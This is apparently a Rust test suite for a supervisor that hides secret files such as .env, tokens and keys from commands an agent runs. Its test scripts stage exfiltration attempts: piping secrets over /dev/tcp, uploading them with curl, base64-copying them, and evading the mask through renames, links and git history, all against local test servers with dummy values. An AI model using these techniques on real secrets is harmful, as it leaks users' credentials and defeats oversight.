//! A secret file that is written while a command runs: nothing that the command read leaves it.

use std::{
    io::{BufRead, BufReader, Read, Write},
    net::{TcpListener, TcpStream},
    thread,
    time::{Duration, Instant},
};

use crate::support::{Run, World, eventually, server::Server};

const LIVE: &str = "LiveValue7731";
const ENV: &str = "STRIPE=LiveValue7731\n";

fn listen() -> (TcpListener, u16) {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let port = listener.local_addr().unwrap().port();
    (listener, port)
}

/// The first connection, once it has sent the line `before`.
fn accept(listener: &TcpListener) -> BufReader<TcpStream> {
    let mut client = BufReader::new(listener.accept().unwrap().0);
    assert!(client.by_ref().lines().any(|line| line.unwrap() == "before"));
    client
}

fn wait_for_staged(w: &World, name: &str) {
    let find = format!("find .. -name {name} 2> /dev/null || :");
    eventually(name, || (!w.sh(&find).is_empty()).then_some(()));
}

fn rest_of(mut client: BufReader<TcpStream>) -> String {
    let mut rest = String::new();
    let _ = client.read_to_string(&mut rest);
    rest
}

#[test]
fn it_is_neither_printed_nor_sent_over_an_open_connection_nor_cached() {
    for (person, file) in [
        ("cp ../new .env.local", ".env.local"),
        ("mkdir -p a/b; cp ../new a/b/.env", "a/b/.env"),
        ("cat ../new > .env.plain", ".env.plain"),
        ("cp .env env.bak", "env.bak"),
        ("mv .env old-env", "old-env"),
    ] {
        let (w, (listener, port)) = (World::new(), listen());
        w.write("../new", ENV);
        w.write(".env", "OLD=OldValue7731\n");
        w.write(".env.plain", "PORT=3000\n");
        let skill = w.skill("s", &[]);
        w.approve(&skill, &[&format!("net.egress(127.0.0.1:{port})")]);
        let script = format!(
            "exec bash -c 'exec 3<>/dev/tcp/127.0.0.1/{port}; echo before >&3; echo held; read _
             cat {file} > ~/.cache/copy; echo after | cat {file} - | tee /dev/stderr >&3; cat {file}; echo after'"
        );
        let held = w.hold(&["--skill", &skill], &script);
        let client = accept(&listener);
        w.sh(person);
        held.release().exits(77).says(&format!("fs.read({file})")).omits(LIVE).omits("after\n");
        assert_eq!(rest_of(client), "", "{person}");
        w.exec(&["--skill", &skill], "test ! -e ~/.cache/copy").ok();
    }
}

#[test]
fn nor_sent_in_a_request_that_has_begun() {
    let (w, (listener, port)) = (World::new(), listen());
    let skill = w.skill("s", &[]);
    w.approve(&skill, &[&format!("net.egress(PUT 127.0.0.1:{port}/**)")]);
    let script = format!(
        "exec 4>&1; (echo before; echo held >&4; read _; cat .env) | curl -s -HExpect: -T- http://127.0.0.1:{port}/a; exit"
    );
    let held = w.hold(&["--skill", &skill], &script);
    let client = accept(&listener);
    w.write(".env", ENV);
    held.release().exits(77);
    assert!(!rest_of(client).contains(LIVE));
}

#[test]
fn no_copy_is_left_for_a_later_command_until_the_file_is_allowed() {
    let (w, server) = (World::new(), Server::plain());
    w.installed("s", &[], &["fs.write.irrev(**)", &server.grant()]);
    let mut agent = w.agent();
    agent.activate("s");
    let copy =
        "until ls | grep -q go; do sleep 0.01; done; base64 prod.env | tee /tmp/copy > copy.txt";
    let call = agent.start(&format!("touch /tmp/started; {copy}; touch copied"));
    agent.exec("until [ -e /tmp/started ]; do sleep 0.01; done").ok();
    // Or else the command may be ended before it has made its copies.
    crate::signal(&agent.child, rustix::process::Signal::STOP);
    w.write("prod.env", ENV);
    w.write("go", "");
    wait_for_staged(&w, "copied");
    crate::signal(&agent.child, rustix::process::Signal::CONT);
    agent.finish(call).fails().says("may have copied").says("fs.read(prod.env)");
    assert!(!w.exists("copy.txt"));
    let send = format!("curl -sSf -d @/tmp/copy {}", server.url());
    agent.exec(&send).fails().says("start a new session");
    assert!(server.seen().is_empty());

    let _watcher = w.watch_questions();
    let call = agent.start("base64 -d /tmp/copy");
    w.approve_next("y");
    agent.finish(call).ok().says(LIVE);
    agent.close();
}

#[test]
fn a_command_goes_on_if_the_person_allows_the_file() {
    let w = World::new();
    w.installed("s", &[], &[]);
    let (_watcher, mut agent) = (w.watch_questions(), w.agent());
    agent.activate("s");
    let call =
        agent.start("touch /tmp/started; until ls | grep -q go; do sleep 0.01; done; cat prod.env");
    agent.exec("until [ -e /tmp/started ]; do sleep 0.01; done").ok();
    w.write("prod.env", ENV);
    w.write("go", "");
    assert!(w.approve_next("y").contains("prod.env"));
    agent.finish(call).ok().says(LIVE);
    agent.exec("true").ok();
    agent.close();
}

#[test]
fn what_gives_a_running_command_no_new_value_asks_nobody() {
    let w = World::new();
    w.write(".env", ENV);
    w.write(".env.granted", "A=GrantedValue1\n");
    w.installed("s", &[], &["fs.write.irrev(**)", "fs.read(.env.granted)"]);
    let mut agent = w.agent();
    agent.activate("s");
    let server = agent.hold("", "cat .env own.env");
    agent.exec("echo KEY=OwnValue7731 > own.env").ok();
    w.sh("echo MORE=LiveValue7731 >> .env; echo PORT=3000 > .env.plain; mkdir new
          mv .env.granted .env.granted~; echo A=GrantedValue2 > .env.granted; rm .env.granted~");
    agent.release(server).ok().says("OwnValue7731").omits(LIVE);
    agent.close();
}

#[test]
fn output_is_the_same_as_with_no_skill() {
    let w = World::new();
    let exec = format!("{} exec --skill {} --", crate::support::bin().display(), w.skill("s", &[]));
    let script = format!(
        "{exec} sh -c 'echo 1; echo 2 >&2; echo 3 > /dev/stdout' > ../both 2>&1; cat ../both
         {exec} yes 2> /dev/null | head -n 1; {exec} head -c 3000000 /dev/zero 2> /dev/null | wc -c"
    );
    assert!(w.sh(&script).ends_with("1\n2\n3\ny\n3000000\n"));
}

/// With an `.env`, and a skill that has no grants.
fn repository(setup: &str) -> (World, String) {
    let w = World::new();
    w.write(".env", ENV);
    w.write("notes", "one\n");
    w.sh(&format!(
        "git init -q -b main; git config user.name Tester; git config user.email t@example.test
         git add notes; git commit -qm start; {setup}"
    ));
    let skill = w.skill("plain", &[]);
    w.approve(&skill, &[]);
    (w, skill)
}

const TRACK: &str = "git add .env; git commit -qm env";

#[test]
fn nor_is_a_version_that_the_persons_git_stores_meanwhile() {
    for (setup, person, version) in [
        (TRACK, "git gc -q", "HEAD:.env"),
        (TRACK, "echo B=LiveValue7731 >> .env; git commit -qam more", "HEAD:.env"),
        ("", "git add -A", ":.env"),
        ("", "git stash -qu", "stash^3:.env"),
    ] {
        let (w, skill) = repository(setup);
        let script = format!("echo held; read _; git show {version}; exit");
        let held = w.hold(&["--skill", &skill], &script);
        w.sh(person);
        held.release().exits(77).says("fs.read(.env)").omits(LIVE);
    }
}

#[test]
fn nor_one_that_is_gone_again_or_was_reached_by_another_name() {
    for (file, text, read) in [
        ("deploy.pem", "-----BEGIN PRIVATE KEY-----\nLiveValue7731\n", "cat deploy.pem"),
        (".npmrc", "//r.test/:_authToken=LiveValue7731\n", "cat .npmrc"),
        ("d/.env", ENV, "cat d/.env"),
        (".env.local", "B=LiveValue7731\n", "mkdir t; ln .env.local t/x; cat t/x"),
        (".env.local", "B=LiveValue7731\n", "mv .env.local x; cat x"),
    ] {
        let (w, skill) = repository("");
        let script = format!("echo held; read _; ({read}) > /tmp/k; read _; cat /tmp/k; exit");
        let mut held = w.hold(&["--skill", &skill], &script);
        w.write(file, text);
        held.0.stdin.as_mut().unwrap().write_all(b"\n").unwrap();
        // It is ended while it is still silent, or else the file goes before it speaks.
        let deadline = Instant::now() + Duration::from_secs(5);
        while held.0.try_wait().unwrap().is_none() && Instant::now() < deadline {
            thread::sleep(Duration::from_millis(10));
        }
        w.sh(&format!("rm -rf {file} d"));
        let run = Run::from(held.0.wait_with_output().unwrap());
        run.exits(77).says(&format!("fs.read({file})")).omits(LIVE);
    }
}

#[test]
fn a_command_that_opens_no_unmasked_file_is_left_alone() {
    let token = "git remote add origin https://u:LiveValue7731@h.test/r";
    for (setup, person, command) in [
        (
            "",
            "cp .env .env.swp; sleep 0.1; rm .env.swp; echo A=LiveValue7731 > .env.local",
            "cat .env",
        ),
        ("", "sed -i s/STRIPE/OTHER/ .env", "cat .env"),
        (token, "git config x.y z", "git config --list"),
        (TRACK, "echo B=LiveValue7731 >> .env; git commit -qam more; git gc -q", "cat .env"),
        (TRACK, "echo two > notes; git commit -qam two", "git log -p"),
    ] {
        let (w, skill) = repository(setup);
        let held = w.hold(
            &["--skill", &skill],
            &format!("echo held; read _; {command}; echo r > out.txt; exit"),
        );
        w.sh(person);
        held.release().ok().omits(LIVE);
        assert_eq!(w.read("out.txt"), "r\n", "{person}");
    }
}

#[test]
fn nor_is_a_server_asked_about_while_its_files_follow_the_persons() {
    let (w, _) = repository(TRACK);
    w.installed("s", &[], &[]);
    let mut agent = w.agent();
    agent.activate("s");
    let server = agent.hold("cat .env", "cat .env notes");
    for person in [
        "cp .env .env.swp; cp .env env.bak; echo A=LiveValue7731 > .env.local",
        "rm .env.swp; sed -i s/STRIPE/OTHER/ .env; echo two > notes",
        "git commit -qm two notes; git gc -q",
    ] {
        w.sh(person);
        agent.exec("cat env.bak .env.local").ok().omits(LIVE);
    }
    agent.release(server).ok().says("two").omits(LIVE);
    agent.close();
}

#[test]
fn output_can_be_redirected_to_a_secret_file() {
    let (w, skill) = repository("");
    let script = "echo K=abcdefghijklmnop; sleep 0.1; echo L=abcdefghijklmnoq";
    w.sh(&format!(
        "{} exec --skill {skill} -- sh -c '{script}' > .env.gen",
        crate::support::bin().display()
    ));
    assert_eq!(w.read(".env.gen"), "K=abcdefghijklmnop\nL=abcdefghijklmnoq\n");
}

const MAKE_FOLDERS: [(&str, &str, &str); 4] = [
    ("", "mkdir -p a/b; cp ../new a/b/.env", "a/b/.env"),
    ("mkdir dist", "rm -r dist; mkdir dist; cp ../new dist/.env", "dist/.env"),
    ("mkdir old", "cp ../new old/.env; mv old dist", "dist/.env"),
    (
        "git init -q ../o; cp ../new ../o/.env; git -C ../o add .env; git -C ../o -c user.name=T -c user.email=t@example.test commit -qm o",
        "git clone -q ../o clone",
        "clone/.env",
    ),
];

#[test]
fn a_new_folder_stops_no_command_that_leaves_its_secret_file_alone() {
    for (setup, person, file) in MAKE_FOLDERS {
        let (w, skill) = repository(&format!("echo B=LiveValue7731b > ../new; {setup}"));
        let held =
            w.hold(&["--skill", &skill], "ls dist a || :; echo held; read _; ls . > out.txt; exit");
        w.sh(person);
        held.release().ok();
        assert!(w.exists("out.txt"), "{person}");

        let (w, _) = repository(&format!("echo B=LiveValue7731b > ../new; {setup}"));
        w.installed("s", &[], &[]);
        let mut agent = w.agent();
        agent.activate("s");
        let idle = agent.hold("ls dist a || :", "echo done");
        let reader =
            agent.start(&format!("until ls | grep -q go; do sleep 0.01; done; cat {file}"));
        agent.exec("true").ok();
        w.sh(person);
        agent.release(idle).ok().says("done");
        w.write("go", "");
        agent.finish(reader).fails().says("Run it again").omits(LIVE);
    }
}

#[test]
fn a_command_that_reads_it_at_once_is_stopped_however_it_hides_that() {
    for (setup, person, read) in [
        ("", "mkdir d; cp ../new d/.env", "cat d/.env > /tmp/k; rm -r d"),
        ("", "mkdir d; cp ../new d/.env", "cat d/.env > /tmp/k; rm -r d; mkdir d"),
        ("", "mkdir d; cp ../new d/.env", "mv d e; cat e/.env > /tmp/k"),
        ("mkdir old", "mv old d; cp ../new d/.env", "cat old/.env > /tmp/k || cat d/.env > /tmp/k"),
    ] {
        let (w, skill) = repository(&format!("echo B=LiveValue7731b > ../new; {setup}"));
        let script = format!("echo held; read _; {read}; cat /tmp/k; exit");
        let mut held = w.hold(&["--skill", &skill], &script);
        // The supervisor learns of the folder only when the command is done with it.
        crate::signal(&held.0, rustix::process::Signal::STOP);
        w.sh(person);
        held.0.stdin.as_mut().unwrap().write_all(b"\n").unwrap();
        thread::sleep(Duration::from_millis(150));
        crate::signal(&held.0, rustix::process::Signal::CONT);
        Run::from(held.0.wait_with_output().unwrap()).exits(77).says("fs.read(d/.env)").omits(LIVE);
    }
}

#[test]
fn what_is_gone_again_before_the_supervisor_looks_counts_if_it_was_read() {
    for (make, read, remove, asked) in [
        ("cp .env scratch", "cat scratch", "rm scratch", Some(".env")),
        ("ln .env scratch", "cat scratch", "mv scratch other; rm other", Some(".env")),
        ("mkdir d; cp ../new d/.env", "cat d/.env", "rm -r d", Some("d")),
        ("mkdir -p d/e; cp ../new d/e/.env", "cat d/e/.env", "rm d/e/.env", Some("d")),
        ("mkdir d; cp ../new d/.env", "cat d/.env; rm -r d", "rm -r d", Some("d")),
        ("cp .env scratch; mkdir d; cp ../new d/.env", "cat notes", "rm -r scratch d", None),
        ("mkdir d; echo plain > d/file", "cat d/file", "true", None),
        ("cat .env; touch .git/index.lock", "cat .git/index.lock", "rm .git/index.lock", None),
    ] {
        let (w, skill) = repository("echo B=LiveValue7731b > ../new");
        let script = format!(
            "echo held; read _; ({read}) > /tmp/k; touch has-read; read _; cat /tmp/k; exit"
        );
        let mut held = w.hold(&["--skill", &skill], &script);
        crate::signal(&held.0, rustix::process::Signal::STOP);
        w.sh(make);
        held.0.stdin.as_mut().unwrap().write_all(b"\n").unwrap();
        wait_for_staged(&w, "has-read");
        w.sh(remove);
        crate::signal(&held.0, rustix::process::Signal::CONT);
        let run = held.release().omits(LIVE);
        match asked {
            Some(path) => run.exits(77).says(&format!("fs.read({path})")),
            None => run.ok(),
        };
    }
}

#[test]
fn a_file_that_comes_and_goes_while_a_question_is_open_is_not_missed() {
    for file in ["d/.env", "scratch"] {
        let (w, skill) = repository("");
        let (_watcher, server) = (w.watch_questions(), Server::plain());
        let script = format!(
            "echo held; curl -s {} & read _; cat {file} > /tmp/k; touch has-read; read _; cat /tmp/k; exit",
            server.url()
        );
        let mut held = w.hold(&["--skill", &skill], &script);
        let first = w.question();
        // A new folder makes the check wait for the supervisor, which waits for the answer.
        w.sh(&format!("mkdir new; sleep 0.1; mkdir d; cp .env {file}"));
        held.0.stdin.as_mut().unwrap().write_all(b"\n").unwrap();
        wait_for_staged(&w, "has-read");
        w.sh(&format!("sleep 0.5; rm -r {file} d"));
        w.run(&["pending", "deny", &first]).ok();
        held.0.stdin.as_mut().unwrap().write_all(b"\n").unwrap();
        let second = eventually("the end or a question", || {
            w.questions().pop().map(Some).or(held.0.try_wait().unwrap().map(|_| None))
        });
        let second = second.unwrap_or_else(|| panic!("nobody was asked about {file}"));
        assert!(second["summary"].to_string().contains(".env"), "{second}");
        w.run(&["pending", "deny", second["id"].as_str().unwrap()]).ok();
        Run::from(held.0.wait_with_output().unwrap()).exits(77).omits(LIVE);
    }
}

#[test]
fn a_granted_folder_is_watched_however_many_folders_there_are() {
    let w = World::new();
    w.sh("mkdir ../other; seq 4100 | xargs mkdir");
    let (skill, other) = (w.skill("s", &[]), w.ws.with_file_name("other"));
    w.approve(&skill, &[&format!("fs.read({}/**)", other.display())]);
    let held =
        w.hold(&["--skill", &skill], "echo held; read _; cat ../other/.env; sleep 0.2; exit");
    w.write("../other/.env", ENV);
    held.release().exits(77).omits(LIVE);
}
